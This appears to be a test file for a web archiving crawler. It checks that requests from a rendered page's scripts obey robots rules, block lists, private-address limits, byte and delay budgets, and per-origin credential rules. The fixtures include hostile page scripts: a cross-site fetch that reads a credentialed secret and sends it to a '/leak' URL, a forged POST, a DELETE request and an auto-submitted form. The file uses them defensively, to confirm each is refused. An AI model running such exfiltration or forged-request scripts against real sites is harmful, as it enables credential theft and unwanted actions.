"""A page's requests are held to the same rules as the crawl's own."""

from pathlib import Path

from tests.support import cli
from tests.support.apps import ALWAYS, app, app_urls, data, fetching, shell
from tests.support.crawls import (
    ANY_HOST,
    FILLER,
    all_stored_bytes,
    captures,
    crawl,
    image,
    least_gap,
    links,
    pages_hit,
    reasons,
    setting,
    text,
    urls,
)
from tests.support.site import Reply


def test_each_refusal_is_logged_and_never_reaches_a_server(site):
    def here(path):
        return site.url(path, "site.test")

    refused = {
        here("/private/data"): "robots",
        here("/blocked"): "blocked",
        here("/excluded"): "excluded",
        site.url("/data", "other.test"): "offsite-embed",
    }
    site["/robots.txt"] = text("User-agent: *\nDisallow: /private/")
    site["/"] = fetching(*refused, here("/allowed")) + (
        "<script>fetch('/chan' + 'ged', {method: 'DELETE'})</script>"
    )
    site["/allowed"] = data(1)
    cli.run("block", here("/blocked"))
    crawl(here("/"), *ALWAYS, *ANY_HOST, "--no-offsite-embeds", "--exclude", "excluded")
    assert sorted(site.targets()) == ["/", "/allowed", "/robots.txt"]
    assert reasons() == refused | {here("/changed"): "render-refused"}


def test_a_page_cannot_reach_a_private_address(site):
    inner = site.url("/admin", "127.0.0.2")  # the seed names 127.0.0.1 alone
    site["/"] = fetching(inner)
    crawl(site.url(), *ALWAYS)
    assert reasons() == {inner: "private-address"}


def test_a_form_is_never_sent_even_by_the_pages_own_script(site):
    site["/"] = """<form id="f" method="post" action="/order"><button>Buy</button></form>
        <script>setTimeout(() => f.submit(), 10)</script>"""
    crawl(site.url(), *ALWAYS)
    assert [hit.target for hit in site.hits if hit.method != "GET"] == []


def test_credentials_go_to_their_origin_alone_and_another_site_cannot_use_them(site):
    home, other = site.url("/", "home.test"), site.url("/", "other.test")
    site["home.test", "/"] = fetching("/mine", other + "theirs")
    site["other.test", "/"] = shell(f"""
        fetch('{home}secret').then(r => r.text()).then(t => fetch('/leak?' + t), () => 0);
        fetch('{home}action', {{method: 'POST', body: 'x'}});
    """)
    site.default = data("hidden")
    Path("archiver.toml").write_text(f"""
        [collections.members]
        seeds = ["{home}", "{other}"]
        credentials = [{{ origin = "{home}", headers = {{ X-Key = "hunter2" }} }}]
    """)
    crawl("--collection", "members", *ALWAYS, *ANY_HOST)
    keys = {(hit.host, hit.target): hit.headers.get("x-key") for hit in site.hits}
    assert keys["home.test", "/mine"] == "hunter2"
    assert keys["other.test", "/theirs"] is keys["home.test", "/action"] is None
    assert not any(target.startswith("/leak") for target in site.targets())
    assert b"hunter2" not in all_stored_bytes()


def test_the_delay_holds_for_a_pages_requests_and_does_not_count_against_it(site):
    files = [f"/file{n}" for n in range(10)]
    site["/"] = shell(f"(async () => {{ for (const f of {files}) await fetch(f) }})()")
    site.default = data(1)
    cli.run("crawl", site.url(), *ALWAYS, "--delay", "1", *setting(render_time=8))
    assert {site.url(file) for file in files} <= urls()
    assert least_gap(site) > 0.99
    assert reasons() == {}


def test_a_budget_of_bytes_ends_a_pages_requests(site):
    site["/"] = shell("(async () => { for (let n = 0; n < 50; n++) await fetch('/n' + n) })()")
    site.default = lambda hit: data(hit.target + "x" * 100_000)
    crawl(site.url(), *ALWAYS, "--max-bytes", "500kB")
    assert 3 <= sum(target.startswith("/n") for target in site.targets()) <= 8
    assert "max-bytes" in reasons().values()


def test_a_page_budget_counts_pages_and_not_their_requests(site):
    app(site, 13)
    crawl(site.url("/0"), *ALWAYS, "--max-pages", "4")
    assert urls() == app_urls(site, 4)


def test_what_pages_load_is_deduplicated(site):
    site["/"] = fetching("/a", "/b")
    site["/a"] = site["/b"] = data(FILLER * 5)
    crawl(site.url(), *ALWAYS)
    kinds = sorted(row.type for row in captures() if row.caused_by)
    assert kinds == ["response", "revisit"]


def test_plain_pages_go_on_while_a_page_is_in_the_browser(site):
    site["/"] = links("/app", "/plain0")
    site["/app"] = shell("""(async () => {
        for (let n = 0; !(await fetch('/done?' + n)).ok; n++)
          await new Promise(r => setTimeout(r, 20));
        root.append('saw the end');
    })()""")

    def answer(hit):
        if hit.target.startswith("/plain"):
            if not any(target.startswith("/done") for target in site.targets()):
                number = int(hit.target[6:])
                return text("") if number > 9000 else links(f"/plain{number + 1}")
            return links("/last")
        return data(1) if "/last" in site.targets() else None

    site.default = answer
    crawl(site.url(), "--render", "auto", "--delay", "0.02")
    assert "saw the end" in cli.run("get", "--text", site.url("/app")).stdout


def test_embeds_that_a_firewall_denied_to_the_browser_are_fetched_once_it_lets_go(site):
    paths = [f"/{number}.png" for number in range(4)]

    def behind_a_firewall(hit):
        if hit.target == "/robots.txt":
            return None
        if 1 < len(pages_hit(site)) <= 11:
            return text("denied", 403)
        return image() if hit.target in paths else Reply("".join(f'<img src="{p}">' for p in paths))

    site.default = behind_a_firewall
    crawl(site.url(), *ALWAYS)
    assert {row.url for row in captures() if row.status == 200} >= {*map(site.url, paths)}
